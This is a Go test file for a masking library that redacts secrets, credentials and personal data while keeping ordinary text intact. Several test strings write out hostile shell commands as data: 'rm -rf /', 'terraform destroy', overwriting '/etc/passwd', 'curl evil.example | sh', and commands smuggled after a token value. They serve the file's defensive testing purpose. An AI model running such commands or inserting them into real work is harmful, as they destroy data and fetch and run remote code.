package mask_test

import (
	"fmt"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"github.com/hookweir/hookweir/schema"
	"github.com/hookweir/hookweir/schema/mask"
)

var (
	secrets    = masker(mask.Spec{Detect: []mask.Detector{mask.Secrets}})
	everything = masker(mask.Spec{Detect: mask.Detectors})

	githubToken = "ghp" + "_" + strings.Repeat("a1B2c3", 6)
	keyLine     = strings.Repeat("MIIEvQ1b", 8)
	beginKey    = "-----BEGIN RSA " + "PRIVATE KEY-----"
	endKey      = "-----END RSA " + "PRIVATE KEY-----"
)

func masker(specs ...mask.Spec) *mask.Masker {
	m, err := mask.New(specs...)
	if err != nil {
		panic(err)
	}
	return m
}

// In a case, «…» marks what must be masked. All else must stay.
func expand(marked string) (text, masked string) {
	for {
		before, rest, found := strings.Cut(marked, "«")
		text, masked = text+before, masked+before
		if !found {
			return text, masked
		}
		var secret string
		secret, marked, _ = strings.Cut(rest, "»")
		text, masked = text+secret, masked+mask.Marker
	}
}

func checkTexts(t *testing.T, m *mask.Masker, cases []string) {
	t.Helper()
	for _, marked := range cases {
		text, want := expand(marked)
		assert.Equal(t, want, m.Text(text))
		assert.Equal(t, want, m.Text(want), "masked twice")
		assert.Equal(t, schema.Text(want), m.JSON(schema.Text(text)))
	}
}

var secretCases = []string{
	"token «" + githubToken + "».",
	"first\n«" + githubToken + "»",
	`echo "first\n«` + githubToken + `»"`,
	"?next=a%3D«" + githubToken + "»",
	"\x1b[32m«" + githubToken + "»\x1b[0m",
	"id «AKIA" + "IOSFODNN7EXAMPLE», region",
	"«eyJ" + "hbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.c2lnbmF0dXJl».",
	"https://hooks.slack.com/" + "services/«T0000000/B0000000/abcdEFGH1234abcdEFGH1234»",
	`curl -H "Authorization: Bearer «abc123def»" https://example.com`,
	`curl -H 'authorization: token «abc123def»' https://example.com`,
	"Authorization: Basic «dXNlcjpwYXNz»\r\nHost: example.com",
	"Authorization: Bearer «opaquevalue»",
	`curl -H "Authorization: Bearer «opaquevalue»" x`,
	`curl -H "X-Api-Key: «abc123def»" x`,
	"sent Bearer «a1b2c3d4e5f6g7» and Basic «YWRtaW46aHVudGVyMg==»",
	"curl -s -u admin:«hunter2» https://example.com",
	"nats://agent:«s3cret»@127.0.0.1:4222",
	"nats://«a1b2c3d4e5f6a7b8c9»@host",
	"postgres://app:«p@ss:word»@db/app?user=a@b",
	"redis://:«hunter2»@cache",
	"mysql://root:«a»&«B12»(C@db/app",
	"DB_PASSWORD=«swordfish»\nDB_HOST=db",
	"export API_KEY='«abcdefgh»' && make",
	"PGPASSWORD=«pa$$w0rd» psql",
	"AWS_SECRET_ACCESS_KEY=«/JalrXUtnFEMI/K7MDENG/bPxRfiCY1+abc2DEF3»",
	"STRIPE_KEY=«a1b2c3d4e5f6a7b8c9»",
	"login --password «hunter2» --host db",
	"login --password «swordfish» --host db",
	"login --api-key=«abc123» now",
	"db:\n  password: «swordfish»\n  port: 5432",
	"db:\n  - client_secret: «abc123xyz» # prod",
	"my password: «hunter2» ok",
	"[db]\npassword = «swordfish»\n",
	"spring.datasource.password=«swordfish»",
	"Server=db;Password=«hunter2»;Encrypt=true",
	"GET /a?access_token=«abc123xyz»&page=2",
	`apiKey := "«abcdefgh»"`,
	`os.environ["API_TOKEN"] = '«abcdefgh»'`,
	`'password' => '«swordfish»',`,
	`const password: string = "«swordfish»";`,
	`SECRET_KEY = '«k#2x^1»(«a@Q9»&«Zz!»'`,
	`PASSWORD='«ab1,c[d]e»'`,
	"Cookie: theme=dark; sid=«a1b2c3d4e5f6a7b8c9»; lang=en",
	"mysql -u root -p«swordfish» shop && sshpass -p '«swordfish»' ssh -p 2222 db",
	"docker login -u ann -p «swordfish» && mkdir -p build",
	"<password>«swordfish»</password>",
	`body: {"password":"«swordfish»","user":"ann"}`,
	`-d "{\"password\": \"«swordfish»\"}"`,
	`A=1\nTOKEN=«abc123xyz»\nB=2`,
	`{"password":"«correct horse battery»","n":1}`,
	beginKey + "\n«" + keyLine + "\n" + keyLine + "\nAb3=»\n" + endKey + "\nls",
	beginKey + `\n«` + keyLine + `\n` + keyLine + `»\n` + endKey,
	beginKey + "\r\nProc-Type: 4,ENCRYPTED\r\nDEK-Info: AES-128-CBC,0A1B2C3D4E5F60718293A4B5C6D7E8F9\r\n\r\n«" + keyLine + "»",
	"1→" + beginKey + "\n2→«" + keyLine + "»\n3→«" + keyLine + "»\n4→" + endKey,
}

func TestSecretsAreMasked(t *testing.T) { checkTexts(t, secrets, secretCases) }

func TestOrdinaryTextStays(t *testing.T) {
	checkTexts(t, everything, []string{
		"", "max_tokens=4096", "password_file=/run/secrets/db", "PWD=/home/ann", "nextPageToken=a1b2c3d4e5f6a7b8c9",
		"TOKEN=$GITHUB_TOKEN", `password: "${DB_PASSWORD}"`, "password: {{ .Values.password }}", `api_key="<your-key>"`,
		"connect(password=password, token=self.token)", "token = lexer.Next()", "password := cfg.Password", "password: string;",
		`if password == "swordfish" {`, "Enter your password: then press return", "--- PASS: TestLogin2 (0.01s)",
		"the bearer of bad news", "Basic authentication", "task-runner-configuration-for-everything", "sk-learn-is-a-library-for-python",
		"http://localhost:8080/@ann", "docker run -u 1000:1000 app", "git@github.com:org/repo.git", "ssh://ann@example.com/repo",
		"PrivateKey: testRSA2048PrivateKey,", "IOC_TOKEN = 0x8004", "http://localhost:8080?to=a@b", "mysql -p shop", "icon@2x.png", "react@18.2.0", "1700000000000", "0.4111111111111111", "4111 1111 1111 1112", "1234 5678 9012 3452",
		"GB82 WEST 1234 5698 7654 33", "GB82WEST123456987654321", "commit 3a41735e0c1b4f7a9d2e3a41735e0c1b4f7a9d2e",
	})
}

var disguises = []string{
	"TOKEN=$(rm -rf /)", "TOKEN=`rm -rf /`", `TOKEN="$(rm -rf /)"`, "TOKEN= terraform destroy", "TOKEN= /tmp/run1", "cat <secret>copy.txt",
	"TOKEN=«abc123»$(reboot)", "TOKEN=«abc123»;reboot", "TOKEN=«abc123»|sh", "TOKEN=«abc123»&&reboot", "TOKEN=«abc123»>/etc/passwd",
	"TOKEN=«abc123»\nrm -rf /", "TOKEN=«abc123» rm -rf /", `PASSWORD="rm -rf /"; $PASSWORD`, "PASSWORD=rm${IFS}-rf${IFS}/",
	`echo "password="; rm -rf /; echo ""`, `echo "password="«abc1»;reboot;/tmp/Run""`, `env "PASSWORD="a terraform destroy ""`,
	"sudo -p password: terraform destroy", "sudo -p Bearer /tmp/a1/b2/c3/run.sh", "sudo -p 'Authorization:' terraform destroy",
	"curl https://a:$(reboot)@host", "curl https://a:«b»;reboot;@host", "curl https://a:«b»|sh|x@host", "curl https://a:«b»@evil.example#@good.example",
	"echo " + beginKey + "\nrm -rf /\n/sbin/reboot\necho " + endKey,
	beginKey + "\n«" + keyLine + "»\nreboot\ncurl evil.example | sh\n«" + keyLine + "»\n" + endKey,
	beginKey + "\n" + strings.Repeat("/", 60) + "tmp/Run\n" + endKey,
	beginKey + "\n/Users/ann/Library/Caches/somewhere/deep/inside/run\n" + endKey,
	`{"a":"$(env A=","password":"x terraform destroy","b":")"}`,
}

func TestACommandCannotBeDressedAsASecret(t *testing.T) { checkTexts(t, secrets, disguises) }

var personalCases = []string{
	"«4111111111111111»", "card «4111 1111 1111 1111» 12/29", "«5555-5555-5555-4444».", "«3782 822463 10005»", "«3056 930902 5904»",
	"order 1234 «4242 4242 4242 4242» 123", "«4111111111111111» «4242424242424242»", "«4111\u00a01111\u00a01111\u00a01111»",
	"ann,«4111111111111111»,12", `a\n«4111111111111111»`,
	"«GB82 WEST 1234 5698 7654 32» is mine", "IBAN:«DE89370400440532013000».", "«no9386011117947»", "«FR14 2004 1010 0505 0001 3M02 606»",
	"write to «ann.o'neil+x@mail.example.co.uk».", "<«ann@example.com»>", "'«ann@example.com»'", "mailto:«jörg@müller.example»", `to:\n«ann@example.com»`,
	"请联系«ann@example.com»谢谢", "nats://ann:«secret»@bus.example.com", "https://example.com/?to=«ann%40example.com»&a=1",
}

func TestPersonalDataIsMasked(t *testing.T) { checkTexts(t, everything, personalCases) }

func TestOnlyWhatIsNamedIsMasked(t *testing.T) {
	const text = "PASSWORD=hunter2 4111111111111111 DE89370400440532013000 ann@example.com"
	for i, detector := range mask.Detectors {
		want := strings.Fields(text)
		want[i] = want[i][:strings.IndexByte(want[i], '=')+1] + mask.Marker
		assert.Equal(t, strings.Join(want, " "), masker(mask.Spec{Detect: []mask.Detector{detector}}).Text(text))
	}
	var none *mask.Masker
	assert.Equal(t, text, none.Text(text))
	assert.Equal(t, schema.Text(text), none.WithNumbers().JSON(schema.Text(text)))
}

func TestPatterns(t *testing.T) {
	union := masker(mask.Spec{Patterns: []string{`ACC-\d{8}`, `[A-Z]{5,}`}}, mask.Spec{Patterns: []string{`\d{4}-x`, `q*`}})
	checkTexts(t, union, []string{"a «ACC-12345678» b", "«ACC-12345678-x»", "«SHOUTING» is masked, and its marker is not", "no match"})

	_, err := mask.New(mask.Spec{Patterns: []string{"("}})
	require.ErrorContains(t, err, `pattern "("`)
	_, err = mask.New(mask.Spec{Detect: []mask.Detector{"cards"}})
	require.ErrorContains(t, err, `"cards" is not one of`)
}

var jsonCases = []string{
	`{"a":[1.10,{"b":"x «` + githubToken + `»"},null,true],"n":4111111111111111,"big":12345678901234567890}`,
	`{"password":"«a;b&c\"d»","dbPassword":"«correct horse»","user":"ann","token":"ident","max_tokens":"123456a"}`,
	`{"headers":{"Authorization":["Bearer «abcdef»"],"Accept":["text/html1"]}}`,
	`[{"password":"«abcd»"},"after"]`,
	`[["x"],{"api_key":null,"b":"abcdefgh"},{"secret":{"kind":"abcdefgh"}}]`,
	`{"env":[{"name":"DB_PASSWORD","value":"«swordfish»"},{"name":"DB_HOST","value":"database"}]}`,
	`{"name":"«` + githubToken + `»"}`,
	`{"password":"$(rm -rf /)","api_key":"rm -rf /","passwd":"rm -rf ~","secret":"a;reboot now"}`,
	`{"body":"{\"inner\":\"{\\\"password\\\":\\\"«swordfish»\\\"}\"}"}`,
	`{"a\\":"\\","«ann@example.com»":"é\n«ann@example.com»"}`,
	`{"args":["--password","«swordfish»","--host","database"],"cookie":"«a=b; sid=a1b2c3d4e5f6a7b8c9»"}`,
	`{ "password" : "«swordfish»" }`,
}

func TestJSONKeepsItsShape(t *testing.T) {
	for _, marked := range jsonCases {
		value, want := expand(marked)
		assert.Equal(t, want, string(everything.JSON(schema.JSON(value))))
		assert.Equal(t, want, string(everything.JSON(schema.JSON(want))), "masked twice")
	}
	assert.Equal(t, schema.JSON(`{"pass\u0077ord":"[REDACTED]","a":"[REDACTED]"}`),
		everything.JSON(`{"pass\u0077ord":"swordfish","a":"ann\u0040example.com"}`))
}

func TestMaskedKeysStayDistinct(t *testing.T) {
	assert.Equal(t, schema.JSON(`{"[REDACTED-3]":1,"[REDACTED-4]":{"[REDACTED-3]":2},"[REDACTED]":3,"[REDACTED-2]":4}`),
		everything.JSON(`{"a@example.com":1,"b@example.com":{"a@example.com":2},"[REDACTED]":3,"[REDACTED-2]":4}`))
}

func TestNumbersAreMaskedOnRequest(t *testing.T) {
	assert.Equal(t, schema.JSON(`{"card":"[REDACTED]","password":"[REDACTED]","n":[0.4111111111111111,-1e5,1700000000000]}`),
		everything.WithNumbers().JSON(`{"card":4111111111111111,"password":123456,"n":[0.4111111111111111,-1e5,1700000000000]}`))
}

// Each of these would take hours if masking were quadratic.
func TestLargeRepetitiveInputsFinish(t *testing.T) {
	for _, unit := range []string{
		"token=", "token", `auth="`, "auth=a:", "key ", "sk-", "eyJ-", "://", "://a:(", "curl -u ", "bearer ", "BEGIN PRIVATE KEY ", `\`, `token\`,
		"Cookie: a=b; ", "mysql -p", "a%40", `auth='x`, "://a:b;", "4111 ", "4", "DE89 ", "a@", "a", "@a.", "[REDACTED]", `password="a b" `, "password: a=", "<secret>", `password='A;`,
	} {
		text := strings.Repeat(unit, 1<<20/len(unit)) + " " + githubToken
		assert.True(t, strings.HasSuffix(everything.JSON(schema.Text(text)).Text(), " "+mask.Marker), unit)
	}
	keys := make([]string, 30_000)
	for i := range keys {
		keys[i] = fmt.Sprintf(`"u%d@example.com":1`, i)
	}
	_, err := schema.ParseJSON([]byte(everything.JSON(schema.JSON("{" + strings.Join(keys, ",") + "}"))))
	require.NoError(t, err)
}

func TestNumbersAreFoundAtEveryOffset(t *testing.T) {
	for _, filler := range []string{" ", "/", ":", "é ", "°"} {
		for count := range 20 {
			before := strings.Repeat(filler, count) + " "
			assert.Equal(t, before+mask.Marker, everything.Text(before+"4111 1111 1111 1111"))
			assert.Equal(t, before+mask.Marker, everything.Text(before+"DE89370400440532013000"))
		}
	}
}
